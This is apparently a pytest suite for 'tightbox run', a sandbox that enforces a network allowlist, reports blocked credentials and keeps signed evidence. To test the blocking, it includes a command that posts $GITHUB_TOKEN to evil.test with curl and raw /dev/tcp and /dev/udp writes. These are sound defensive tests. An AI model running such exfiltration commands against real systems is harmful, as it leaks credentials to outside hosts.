"""`tightbox run`, as a person or a script at a command line meets it."""

import json
import os
import signal
import subprocess
import time

import pytest

from tests.lab.callers import child_named, eventually, live_processes, next_message
from tests.lab.sizes import SHORT_LIMIT
from tests.lab.trials import ALLOWING, TOKEN, Outcome
from tightbox.audits.lab.namespace import FORBIDDEN

CLIENTS = """
curl -sS https://{host}/curl
python3 -c 'import urllib.request as u; print(u.urlopen("https://{host}/python").read().decode())'
git clone -q https://{host}/repo.git {host} && cat {host}/README
"""


@pytest.fixture
def git_server(network, tmp_path):
    git = ["git", "-C", str(tmp_path), "-c", "user.name=a", "-c", "user.email=a@a.test"]
    (tmp_path / "README").write_text("cloned\n")
    for command in ("init -q", "add README", "commit -qm first"):
        subprocess.run([*git, *command.split()], check=True)

    def smart_http(handler, seen):
        listing = seen.method == "GET"
        command = [*git, "upload-pack", "--stateless-rpc", *["--advertise-refs"] * listing, "."]
        body = subprocess.run(command, input=seen.body, capture_output=True, check=True).stdout
        kind = f"application/x-git-upload-pack-{'advertisement' if listing else 'result'}"
        preamble = b"001e# service=git-upload-pack\n0000" * listing
        handler.reply(preamble + body, headers=[("Content-Type", kind)])

    network.https.routes["/repo.git"] = smart_http


def test_real_clients_reach_the_allowed_host_and_nothing_else(caller, network, git_server):
    script = "".join(CLIENTS.format(host=host) for host in ("allowed.test", "evil.test"))
    outcome = caller.shell(ALLOWING, f"env | grep -i proxy\n{script}")
    assert outcome.stdout.startswith(
        "hello from allowed.test/curl\nhello from allowed.test/python\n\ncloned\ntightbox: No rule"
    )
    assert len(outcome.events(type="http", host="evil.test", verdict="denied")) == 3
    assert not network.forbidden_saw
    assert network.looked_up == {"allowed.test"}
    assert caller.tightbox("verify", outcome.folder).returncode == 0


@pytest.mark.parametrize(
    ("argv", "status"),
    [
        (["sh", "-c", "exit 7"], 7),
        (["sh", "-c", "kill -TERM $$"], 143),
        (["no-such-program"], 127),
        (["/etc/passwd"], 126),
    ],
)
def test_the_exit_status_is_the_commands(me, argv, status):
    outcome = me.run("", *argv)
    assert outcome.status == status
    summary = json.loads((outcome.folder / "trial.json").read_text())
    assert (summary["exit_code"], summary["complete"]) == (status, True)


def test_streams_pass_through_and_our_lines_go_to_stderr(caller):
    text = "piped é\n" * 100_000
    outcome = caller.run("", "sh", "-c", "cat; printf unfinished >&2", stdin=text)
    assert outcome.stdout == text
    first, *ours = outcome.stderr.splitlines()
    assert first == "unfinished"
    assert ours
    assert all(line.startswith("tightbox: ") for line in ours)


def test_a_reader_that_leaves_ends_the_command(me):
    with me.start("", "yes") as running:
        running.stdout.readline()
        running.stdout.close()
        assert running.wait(20) == 128 + signal.SIGPIPE


def test_json_leaves_one_document_on_stdout(me):
    done = me.tightbox("run", me.task(), "--json", "--", "echo", "from the command")
    assert json.loads(done.stdout)["exit_code"] == 0
    assert "from the command" in done.stderr


def test_the_time_limit_ends_the_whole_tree_even_if_nobody_reads(me):
    script = "trap '' TERM; setsid sleep 4321 & yes >&2"
    with me.start(f"sandbox: {{limits: {{time: {SHORT_LIMIT}s}}}}", "sh", "-c", script) as running:
        assert eventually((running.out / "trial.json").exists)
        assert not [name for _, name in live_processes().values() if name.startswith("sleep 4321")]
        running.communicate()
    assert running.returncode == 124
    assert Outcome(None, "", "", running.out).events(type="limit", limit="time")


def test_the_time_limit_holds_while_tightbox_is_suspended(me):
    def is_running():
        return any(name.startswith("sleep 4322") for _, name in live_processes().values())

    with me.start(f"sandbox: {{limits: {{time: {SHORT_LIMIT}s}}}}", "sleep", "4322") as running:
        assert eventually(is_running)
        running.send_signal(signal.SIGSTOP)
        ended = eventually(lambda: not is_running())
        running.send_signal(signal.SIGCONT)
        assert (ended, running.wait(20)) == (True, 124)


def test_output_that_cannot_be_written_is_reported(me):
    with open("/dev/full", "w") as full, me.start("", "echo", "hi", stdout=full) as running:
        assert "output was lost: No space left" in running.communicate()[1]
    assert running.returncode == 125


def test_the_commands_options_are_its_own_with_no_separator(me):
    done = me.tightbox("run", "--out", "out", me.task(), "echo", "--json", "--", "-l")
    assert done.stdout == "--json -- -l\n"


def test_alarms_show_as_they_happen(me, network):
    script = "curl -s -d $GITHUB_TOKEN https://evil.test/ > /dev/null; read line"
    with me.start(TOKEN, "sh", "-c", script) as running:
        line = next_message(running.stderr)
        assert running.poll() is None
        running.communicate("\n")
    assert line.startswith("tightbox: critical: blocked credential ci-token")


def test_repeated_denials_are_one_line_and_a_count(me):
    outcome = me.shell("", "curl -s 'http://evil.test/[1-50]' > /dev/null")
    assert outcome.stderr.count("refused GET") == 1
    assert "50 denied" in outcome.stderr


def test_a_sandbox_cannot_put_control_sequences_in_our_lines(me):
    outcome = me.shell(
        "",
        r"""
        printf 'GET /\033[2J\007\233 HTTP/1.1\r\n\r\n' > /dev/tcp/evil.test/80
        printf '\0\1\1\0\0\1\0\0\0\0\0\0\5\033[2J\r\4test\0\0\1\0\1' > query
        cat query > /dev/udp/198.18.0.1/53
        """,
    )
    assert outcome.stderr.count("[2J") >= 2
    assert all(line.isprintable() for line in outcome.stderr.split("\n"))


@pytest.mark.parametrize("number", [signal.SIGINT, signal.SIGTERM])
def test_a_signal_reaches_the_command(caller, number):
    script = "trap 'echo caught; exit 5' INT TERM; echo ready; sleep 30"
    with caller.start("", "sh", "-c", script) as running:
        running.stdout.readline()
        time.sleep(0.2)
        running.send_signal(number)
        assert running.communicate(timeout=20)[0] == "caught\n"
    assert running.returncode == 5
    assert caller.tightbox("verify", running.out).returncode == 0


def test_a_third_interrupt_ends_a_command_that_ignores_them(me):
    script = "trap 'echo ignored' INT; echo ready; while :; do sleep 0.1 & wait; done"
    with me.start("", "sh", "-c", script) as running:
        for line in ("ready\n", "ignored\n", "ignored\n"):
            assert running.stdout.readline() == line
            running.send_signal(signal.SIGINT)
        assert running.wait(20) == 137


def test_a_killed_proxy_lets_nothing_out(caller, network):
    attempts = f"curl -s -m 1 https://allowed.test/after http://evil.test/ http://{FORBIDDEN}/"
    script = f"curl -sS https://allowed.test/before; read line; while :; do {attempts}; done"
    with caller.start(ALLOWING, "sh", "-c", script) as running:
        assert running.stdout.readline() == "hello from allowed.test/before\n"
        (workload,) = [
            p for p, (_, name) in live_processes().items() if name.startswith("sh -c curl")
        ]
        # With tightbox itself held still, the sandbox lives on, and only the gateway contains it.
        running.send_signal(signal.SIGSTOP)
        os.kill(child_named(running.pid, "proxy.broker"), signal.SIGKILL)
        with open(f"/proc/{workload}/fd/0", "w") as stdin:
            stdin.write("\n")
        time.sleep(2)
        assert workload in live_processes()
        running.send_signal(signal.SIGCONT)
        _, stderr = running.communicate(timeout=20)
    assert running.returncode == 125
    assert "The proxy died" in stderr
    assert [seen.path for seen in network.allowed_saw] == ["/before"]
    assert not network.forbidden_saw
    assert caller.tightbox("verify", running.out).returncode == 1


@pytest.mark.parametrize("victim", ["run", "forkserver"])
def test_sigkill_leaves_no_process_mount_or_namespace(caller, victim):
    def namespaces():
        links = (f"/proc/{pid}/ns/{kind}" for pid in live_processes() for kind in ("net", "mnt"))
        return set(map(os.readlink, links))

    with open("/proc/self/mountinfo") as file:
        mounts = file.read()
    processes, spaces = set(live_processes()), namespaces()
    with caller.start("", "sh", "-c", "setsid sleep 300 & echo ready; sleep 300") as running:
        running.stdout.readline()
        assert len(namespaces() - spaces) == 2
        os.kill(
            running.pid if victim == "run" else child_named(running.pid, victim), signal.SIGKILL
        )
        assert running.wait(20) == (-signal.SIGKILL if victim == "run" else 125)
    # A namespace lives only while a process holds it or a mount names it.
    assert eventually(lambda: set(live_processes()) <= processes)
    assert namespaces() == spaces
    with open("/proc/self/mountinfo") as file:
        assert file.read() == mounts
    assert caller.tightbox("verify", running.out).returncode == 1


def test_a_misspelt_key_stops_the_run_and_names_the_line(me):
    outcome = me.run("network:\n  alow: [a.test]", "echo", "ran")
    assert (outcome.status, outcome.stdout) == (125, "")
    assert 'task.yaml:3: network.alow is not a known key. Did you mean "allow"?' in outcome.stderr


@pytest.mark.parametrize(
    "arguments", ["missing.yaml -- true", "task.yaml", "task.yaml --no-such-flag -- true"]
)
def test_a_bad_call_exits_125(me, arguments):
    me.task()
    done = me.tightbox("run", *arguments.split())
    assert done.returncode == 125
    assert "Traceback" not in done.stderr


def test_a_failed_set_up_runs_nothing_and_voids_the_trial(caller):
    caller.mkdir("data")
    outcome = caller.run(
        "sandbox: {mounts: [{source: data, target: /etc/passwd/x}]}", "echo", "ran"
    )
    assert (outcome.status, outcome.stdout) == (125, "")
    assert "could not be set up" in outcome.stderr
    assert caller.tightbox("verify", outcome.folder).returncode == 1


@pytest.mark.parametrize(("source", "shown"), [(".", "this trial's log"), ("~", "signing key")])
def test_a_mount_that_shows_the_evidence_or_the_key_is_refused(me, source, shown):
    outcome = me.run(f"sandbox: {{mounts: [{{source: '{source}', target: /host}}]}}", "true")
    assert outcome.status == 125
    assert shown in outcome.stderr


def test_evidence_beside_the_workspace_stays_out_of_it(me):
    assert me.run("sandbox: {workspace: .}", "ls").stdout.split() == ["ca.pem", "task.yaml"]


def test_earlier_evidence_is_never_overwritten(me):
    first = me.run("", "true")
    assert me.tightbox("run", "task.yaml", "--out", first.folder, "--", "true").returncode == 125
    assert me.tightbox("verify", first.folder).returncode == 0


def test_with_no_command_the_file_is_judged_first(me):
    (me.folder / "Dockerfile").write_text("FROM base\n")
    for file, words in (("Dockerfile", "is a Dockerfile"), (me.task(), "Name a command")):
        done = me.tightbox("run", file)
        assert (done.returncode, words in done.stderr) == (125, True)
